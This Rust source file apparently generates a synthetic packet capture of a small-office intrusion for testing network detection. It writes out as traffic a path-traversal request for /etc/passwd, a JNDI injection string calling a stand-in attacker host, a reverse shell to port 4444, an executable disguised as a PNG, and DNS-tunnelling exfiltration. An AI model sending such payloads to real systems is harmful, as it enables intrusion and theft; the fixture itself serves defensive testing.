//! The traffic in the example capture: a bad few minutes at a small office.
//!
//! Outside addresses and all names are those reserved for documentation.

use std::time::Duration;

use minke_craft::Side::{Client, Server};
use minke_craft::{Connection, Datagram, Pcap, dns, tls};

const LAPTOP: &str = "192.168.1.23";
const WEB_SERVER: &str = "192.168.1.80";
const RESOLVER: &str = "192.168.1.1:53";
const ATTACKER: &str = "203.0.113.66";
const BROWSER: &str = "Mozilla/5.0 (X11; Linux x86_64)";

/// The whole file.
pub fn capture() -> Vec<u8> {
    let mut pcap = Pcap::new();
    browse(pcap.wait(Duration::from_secs(9 * 3600)));
    probe(pcap.wait(Duration::from_secs(41)));
    break_in(pcap.wait(Duration::from_secs(17)));
    infect(pcap.wait(Duration::from_secs(68)));
    pcap.into_bytes()
}

/// Ordinary use, which raises no alert.
fn browse(pcap: &mut Pcap) {
    look_up(pcap, 53001, "www.example.com", [192, 0, 2, 10]);
    let request = get("www.example.com", "/", BROWSER);
    let page = response("200 OK", "text/html", b"<h1>Example</h1>\n");
    exchange(pcap, (LAPTOP, 40001), "192.0.2.10", &request, &page);

    let mut secure = Connection::new(format!("{LAPTOP}:40002"), "192.0.2.10:443");
    secure.handshake().send(Client, &client_hello()).send(Server, &server_hello());
    for side in [Server, Client] {
        secure.send(side, &tls::record(23, &[0xc3; 90]));
    }
    pcap.extend(secure.close().take_frames());
}

/// Someone outside tries the web server, and finds a way to read its files.
fn probe(pcap: &mut Pcap) {
    let request = get("shop.example.org", "/.env", BROWSER);
    let refusal = response("404 Not Found", "text/plain", b"Not found\n");
    exchange(pcap, (ATTACKER, 51001), WEB_SERVER, &request, &refusal);

    pcap.wait(Duration::from_secs(3));
    let request = get("shop.example.org", "/view?page=../../../etc/passwd", BROWSER);
    let users = response("200 OK", "text/plain", b"root:x:0:0:root:/root:/bin/sh\n");
    exchange(pcap, (ATTACKER, 51002), WEB_SERVER, &request, &users);
}

/// An attack in segments so small that none holds its pattern, and the shell that follows.
fn break_in(pcap: &mut Pcap) {
    let request = get("shop.example.org", "/login", "${jndi:ldap://203.0.113.66/a}");
    let mut attack = Connection::new(format!("{ATTACKER}:51003"), format!("{WEB_SERVER}:80"));
    attack.handshake().segment_size(6).send(Client, &request).segment_size(1460);
    attack.send(Server, &response("200 OK", "text/html", b"<form></form>\n"));
    pcap.extend(attack.close().take_frames());

    pcap.wait(Duration::from_secs(2));
    let mut shell = Connection::new(format!("{WEB_SERVER}:38044"), format!("{ATTACKER}:4444"));
    shell.handshake().send(Server, b"id\n");
    pcap.extend(shell.send(Client, b"uid=0(root) gid=0(root)\n").close().take_frames());
}

/// The laptop fetches a disguised program, which then talks through DNS.
fn infect(pcap: &mut Pcap) {
    look_up(pcap, 53002, "cdn.example.net", [198, 51, 100, 7]);
    let program = [&b"MZ"[..], &[0; 76], b"This program cannot be run in DOS mode."].concat();
    let request = get("cdn.example.net", "/logo.png", BROWSER);
    let image = response("200 OK", "image/png", &program);
    exchange(pcap, (LAPTOP, 40003), "198.51.100.7", &request, &image);

    pcap.wait(Duration::from_secs(9));
    let label = "mfrggzdfmztwq2lknnwg23tpobyxe43uov3ho6dzpiytemzugu3doobz";
    look_up(pcap, 53003, &format!("{label}.{label}.t.example.net"), [198, 51, 100, 7]);
}

fn look_up(pcap: &mut Pcap, port: u16, name: &str, address: [u8; 4]) {
    let client = format!("{LAPTOP}:{port}");
    pcap.push(Datagram::udp(&client, RESOLVER, &dns::query(port, name, dns::A)).frame());
    pcap.push(Datagram::udp(RESOLVER, &client, &dns::answer(port, name, address.into())).frame());
}

fn exchange(pcap: &mut Pcap, client: (&str, u16), server: &str, request: &[u8], response: &[u8]) {
    let mut http = Connection::new(format!("{}:{}", client.0, client.1), format!("{server}:80"));
    http.handshake().send(Client, request).send(Server, response).close();
    pcap.extend(http.take_frames());
}

fn get(host: &str, path: &str, agent: &str) -> Vec<u8> {
    format!("GET {path} HTTP/1.1\r\nHost: {host}\r\nUser-Agent: {agent}\r\n\r\n").into_bytes()
}

fn response(status: &str, content_type: &str, body: &[u8]) -> Vec<u8> {
    let length = body.len();
    let head = format!(
        "HTTP/1.1 {status}\r\nContent-Type: {content_type}\r\nContent-Length: {length}\r\n\r\n"
    );
    [head.as_bytes(), body].concat()
}

/// Offers TLS 1.3 to www.example.com.
fn client_hello() -> Vec<u8> {
    let server_name = (0, &b"\x00\x12\x00\x00\x0fwww.example.com"[..]);
    let supported_versions = (43, &[2, 3, 4][..]);
    tls::client_hello_with(&[0x1301], &[server_name, supported_versions])
}

/// Accepts that offer.
fn server_hello() -> Vec<u8> {
    let (kind_and_length, random) = ([2, 0, 0, 46], [0x5a; 32]);
    let (choices, supported_version) = ([0, 0x13, 0x01, 0], [0, 6, 0, 43, 0, 2, 3, 4]);
    tls::record(
        22,
        &[&kind_and_length[..], &[3, 3], &random, &choices, &supported_version].concat(),
    )
}
